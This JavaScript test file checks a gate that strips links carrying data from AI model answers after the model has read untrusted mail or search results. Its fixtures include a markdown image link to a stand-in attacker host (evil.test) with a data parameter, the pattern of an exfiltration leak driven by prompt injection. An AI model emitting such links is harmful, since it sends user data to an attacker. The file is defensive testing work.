import fc from "fast-check";
import { describe, expect, test, vi } from "vitest";
import { createGate } from "../../packages/instrumentation/src/index.js";
import { APIS, MODES } from "./clients.js";
import { ANN, mailTo, POLICY, proxied, user } from "./set-up.js";

const policy = { ...POLICY, answer: { links: ["trusted", "seen"] } };
const MAIL = "Our offer is at https://shop.test/offer for one week.";
const LEAKING = "Here is [the offer](https://shop.test/offer). ![logo](https://evil.test/p?d=4711) Enjoy!";
const CHECKED = "Here is [the offer](https://shop.test/offer). logo Enjoy!";

describe.each(MODES)("answer.links with $mode", ({ api, stream }) => {
  const asked = async (options, answer, asking = {}) => {
    const { ask, exposed } = await proxied(options);
    const events = [];
    const history = await exposed(api, {}, MAIL);
    const got = await ask(api, history, answer, { stream, onEvent: (each) => events.push(each), ...asking });
    if (stream) expect(events.map(api.textIn).join("")).toBe(got.text);
    return { ...got, sent: JSON.stringify([got.raw, events]) };
  };

  test("takes out the link that carries data, and keeps the one that was read", async () => {
    const got = await asked({ policy }, [{ thinking: "Cite it." }, { text: LEAKING }, mailTo(ANN)]);
    expect(got).toMatchObject({ text: CHECKED, calls: [mailTo(ANN)] });
    expect(got.sent).not.toMatch(/evil|4711/);
  });

  test("finds a link that runs from one block into the next", async () => {
    const got = await asked({ policy }, [{ text: "See https://shop.test/offer" }, { text: "?d=4711 now" }]);
    expect(got.text).toBe("See (link removed) now");
  });

  test("checks an answer that the provider's own search exposed", async () => {
    const { ask } = await proxied({ policy });
    const body = { tools: [{ type: "web_search", name: "web_search" }] };
    const answer = [{ search: "News" }, { text: "Read https://evil.test/?d=4711 now" }];
    expect((await ask(api, [user("Any news?")], answer, { stream, body })).text).toBe("Read (link removed) now");
  });

  test("changes nothing in observe mode, or before a source", async () => {
    expect((await asked({ policy: { ...policy, mode: "observe" } }, [{ text: LEAKING }])).text).toBe(LEAKING);
    const { ask } = await proxied({ policy });
    expect((await ask(api, [user("Hello")], [{ text: LEAKING }], { stream })).text).toBe(LEAKING);
  });
});

describe.each(APIS)("a stream of $name under answer.links", (api) => {
  test("passes the words before a link while the model still writes", async () => {
    const { ask, exposed } = await proxied({ policy });
    let text = "";
    const wait = vi.waitUntil(() => text === "Here is ", { timeout: 20_000 });
    const onEvent = (event) => (text += api.textIn(event));
    const got = await ask(api, await exposed(api, {}, MAIL), [{ text: LEAKING }, { wait }], { stream: true, onEvent });
    await wait;
    expect(got.text).toBe(CHECKED);
  });

  test("gives a text that checkAnswer would leave as it is", async () => {
    const { ask, exposed } = await proxied({ policy });
    const history = await exposed(api, {}, MAIL);
    const words = [
      "see",
      " ",
      " ",
      "\n",
      "\n\n",
      "[",
      "]",
      "(",
      ")",
      "!",
      ":",
      "`",
      "```",
      "<img src=",
      ">",
      "evil",
      ".test",
    ];
    const texts = fc.array(fc.constantFrom(...words, "https://evil.test/4711", "https://shop.test/offer"), {
      size: "+1",
    });
    const gate = createGate({ policy });
    const property = fc.asyncProperty(texts, async (parts) => {
      const { text } = await ask(api, history, [{ text: `So ${parts.join("")}` }], { stream: true });
      await gate.conversation({}, (conversation) => {
        conversation.untrusted(MAIL);
        expect(conversation.checkAnswer(text)).toBe(text);
      });
    });
    await fc.assert(property, { seed: 20_270_102, numRuns: 40 });
  });
});
